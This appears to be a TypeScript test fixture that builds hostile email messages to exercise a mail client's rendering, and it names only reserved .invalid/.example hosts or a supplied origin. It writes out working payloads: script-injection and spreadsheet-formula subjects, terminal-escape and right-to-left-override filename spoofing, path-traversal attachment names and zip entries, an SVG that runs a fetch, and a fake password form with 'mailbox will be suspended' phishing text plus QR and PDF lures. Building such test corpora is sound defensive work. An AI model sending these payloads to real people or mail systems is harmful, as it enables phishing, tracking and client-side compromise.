/** Model-written mail that attacks whatever shows it. It names only reserved hosts and the given origin. */
import libmime from 'libmime';
import { compose, invitation, type Draft } from '../../scripts/sample/compose.ts';
import { pdf, qrPicture, zip } from '../../scripts/sample/files.ts';

export const hostileSubjects = [
  '=HYPERLINK("http://formula.invalid/","Open")',
  '</title></h3><script>alert(1)</script><img src=//subject.invalid/a>',
  '\x1b]0;owned\x07\x1b[2J\x9b31m Invoice \u202efdp.exe',
  '../../escaped\\..\\CON:\r\nFrom nobody',
];

function remotePage(origin: string): string {
  return `<base href="${origin}/"><meta http-equiv="refresh" content="0;${origin}/refresh">
    <link rel="stylesheet" href="${origin}/css"><link rel="dns-prefetch" href="//prefetch.invalid">
    <link rel="preconnect" href="${origin}"><style>@import "${origin}/import";
    @font-face{font-family:a;src:url(${origin}/font)} p{font-family:a;background:url(${origin}/back)}</style>
    <script src="${origin}/script"></script><script>fetch('${origin}/fetch')</script>
    <p>Your mailbox will be suspended today. Verify your password to keep it.</p>
    <img src="${origin}/pixel" srcset="${origin}/large 2x" onerror="location='${origin}/error'">
    <video poster="${origin}/poster" src="${origin}/video" autoplay></video>
    <iframe src="${origin}/frame"></iframe><object data="${origin}/object"></object>
    <form action="${origin}/form"><input type="password"><button>Sign in</button></form>
    <a href="https://redirect.invalid/?url=${origin}/link" ping="${origin}/ping" target="_blank">Follow this link</a>`;
}

export async function hostileMail(origin: string): Promise<string[]> {
  const page = remotePage(origin);
  const attachments: Draft['files'][] = [
    [{ name: '../../escaped.html', type: 'text/html', content: page }],
    [
      {
        name: '<img src=//name.invalid>.svg',
        type: 'image/svg+xml',
        content: `<svg xmlns="http://www.w3.org/2000/svg"><image href="${origin}/svg"/><script>fetch('${origin}')</script></svg>`,
      },
      { name: '=1+1.png', type: 'image/png', content: await qrPicture(`${origin}/qr`) },
    ],
    [
      {
        name: '\x1b[2J\u202efdp.zip',
        type: 'application/zip',
        content: zip({ '../../escaped.exe': 'MZ', '../escaped.html': page }),
      },
    ],
    [
      {
        name: '..\\..\\escaped.pdf',
        type: 'application/pdf',
        content: await pdf({ heading: 'Scan to sign in', code: `${origin}/pdf` }),
      },
      invitation({ SUMMARY: 'Verify your account', URL: `${origin}/calendar` }),
    ],
  ];
  return hostileSubjects.map((subject, index) =>
    compose({
      from: `${libmime.encodeWord(subject)} <desk${index}@hostile.example>`,
      subject: 'replaced',
      html: page,
      files: attachments[index],
      headers: { 'List-Unsubscribe': `<${origin}/unsubscribe>` },
    }).replace('Subject: replaced', `Subject: ${libmime.encodeWord(subject)}`),
  );
}
